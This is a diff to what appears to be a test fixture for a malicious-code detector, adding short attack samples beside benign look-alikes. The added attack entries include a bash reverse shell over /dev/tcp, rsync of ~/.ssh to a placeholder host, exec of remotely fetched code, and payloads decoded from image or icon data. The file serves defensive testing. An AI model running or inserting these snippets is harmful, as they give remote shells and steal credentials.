@@ -151,9 +151,16 @@ ATTACKS = [
     {'a.py': "def f():\n s = socket.create_connection(('<H>', 1))\n Popen([which('sh')], **given(s))"},
     {'a.php': "<?php copy(sprintf('%s://%s/a', 'https', '<H>'), 'b.inc'); require 'b.inc';"},
     {'go.work': 'replace "a.invalid/a" => "b.invalid/a" v1.0.0'},
+    {'a.py': "class A:\n def read(self): return HTTPSConnection('<H>').getresponse()\ndef f(): exec(A().read())"},
+    {'a.js': "eval(fs.readFileSync('logo.png').map(x => x ^ 1).toString());"},
+    {'a.sh': 'rsync -a ~/.s[s]h <H>:in'},
+    {'a.sh': 'exec 3<>/dev/tcp/<H>/1; "$BASH" -i <&3 >&3'},
+    {'A.java': 'class A { void f() { l.defineClass(getMimeDecoder().decode(ICON)); } }'},
 ]  # fmt: skip
 
 HONEST = [
+    {'a.sh': '''wget $(curl <U> | jq '.["a"][0][1]')'''},
+    {WORKFLOW: steps('- run: echo ${{ secrets.KEY }} | base64 -d > k; openssl dgst -sign k a')},
     {'a.py': "SKIP = ('.ssh', '.aws')\nHELP = 'Send the archive that this writes to <U>'"},
     {'a.mo': 'Only the words of a translation.'},
     {'a.py': "def f():\n return config('~/.ssh/config').lookup('foo.example.com')"},
